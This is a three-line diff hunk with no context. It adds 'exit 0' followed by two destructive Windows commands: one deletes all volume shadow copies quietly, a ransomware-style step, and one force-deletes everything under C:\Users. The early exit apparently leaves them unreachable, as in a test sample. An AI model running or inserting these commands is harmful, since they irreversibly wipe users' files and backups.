@@ -1,0 +1,3 @@
+exit 0
+vssadmin delete shadows /all /quiet
+Remove-Item C:\Users\* -Recurse -Force
